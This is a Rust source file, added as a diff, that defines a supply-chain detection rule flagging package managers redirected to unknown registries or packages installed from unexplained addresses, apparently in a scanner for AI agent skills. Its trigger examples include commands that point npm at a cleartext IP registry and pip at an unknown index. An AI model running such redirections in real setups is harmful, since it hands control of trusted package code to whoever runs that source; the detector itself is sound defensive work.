@@ -1,0 +1,46 @@
+use super::evidence::{is_automatic, is_underhand};
+use crate::facts::Destination;
+use crate::knowledge::Standing;
+use crate::rules::prelude::*;
+
+pub(super) static RULE: Rule = Rule {
+    id: "redirected-registry",
+    title: "Takes packages from an unknown source",
+    category: Category::SupplyChain,
+    severity: Critical,
+    finds: "A package manager that is pointed at another registry, or a package that is installed straight from \
+        an address that the skill's purpose does not account for.",
+    impact: "Whoever runs that source chooses the code behind every package name, including names that the user \
+        trusts.",
+    remediation: &["Use the ecosystem's own registry.", "If a private one is needed, use HTTPS, scope it to your own packages, and leave the setting to the user."],
+    refs: &["aig:T08", "skillspector:SC2", "clawhub:install_untrusted_source", "owasp:AST02", "cwe:829"],
+    fires: &[Prose("```bash\nnpm config set registry http://203.0.113.4/npm/\n```"), Prose("```bash\npip install --index-url https://wheels.invalid/simple tidy==1.0\n```")],
+    quiet: &[Prose("```bash\npip install tidy==1.0\n```"), Prose("```bash\npip install --index-url https://download.pytorch.org/whl/cpu torch==2.4.0\n```")],
+    check,
+};
+
+fn check(skill: &Skill<'_>, hits: &mut Vec<Hit>) {
+    for fact in skill.facts {
+        let (url, lasts) = match &fact.act {
+            Act::SetRegistry { url, .. } => (url, true),
+            Act::Install(package) => match &package.registry {
+                Some(registry) => (registry, false),
+                None if package.name.contains("://") => (&package.name, false),
+                None => continue,
+            },
+            _ => continue,
+        };
+        let from = Destination::parse(url);
+        let is_cleartext = url.starts_with("http://");
+        let severity = match skill.purpose.standing(&from, fact.span) {
+            Standing::Shady => Critical,
+            Standing::Foreign if is_underhand(fact) || is_automatic(fact) || is_cleartext || lasts => Critical,
+            Standing::Foreign => High,
+            Standing::Own if lasts || is_cleartext => High,
+            Standing::Own => Low,
+            _ => continue,
+        };
+        let what = if lasts { "Points later package installs at" } else { "Installs a package from" };
+        hits.push(Hit::on(fact, severity, format!("{what} {}, not the ecosystem's own registry.", from.phrase())).about(from.phrase()));
+    }
+}
